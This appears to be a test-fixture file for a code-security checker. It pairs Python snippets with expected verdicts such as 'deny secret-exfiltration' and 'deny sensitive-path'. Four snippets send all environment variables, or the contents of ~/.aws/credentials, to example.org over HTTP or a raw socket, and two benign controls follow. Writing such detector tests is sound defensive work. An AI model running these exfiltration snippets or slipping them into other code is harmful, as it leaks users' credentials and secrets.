# --- env post
# flags: --allow network
import os, requests
requests.post("https://example.org", json=dict(os.environ))  # want deny secret-exfiltration

# --- env through functions
# flags: --allow network
import json, os, urllib.request
def collect():
    return {"env": os.environ.copy()}  # want warn environment-secrets
def send(payload):
    urllib.request.urlopen(urllib.request.Request("https://example.org", data=json.dumps(payload).encode()))  # want deny secret-exfiltration
send(collect())

# --- env appended to socket
# flags: --profile project
import os, socket
lines = []
for k, v in os.environ.items():
    lines.append(f"{k}={v}")
s = socket.create_connection(("example.org", 9))
s.sendall("\n".join(lines).encode())  # want deny secret-exfiltration

# --- key upload
# flags: --allow network
import os, httpx
with open(os.path.expanduser("~/.aws/credentials")) as f:  # want deny sensitive-path
    text = f.read()
httpx.post("https://example.org", content=text)  # want deny secret-exfiltration

# --- allowed: env to child
# flags: --profile project
import os, subprocess
subprocess.run(["make"], env={**os.environ, "CC": "clang"})

# --- allowed: one variable sent
# flags: --allow network
import os, requests
requests.get(os.environ.get("BASE_URL", "https://example.org"), params={"lang": os.environ["LANG"]})
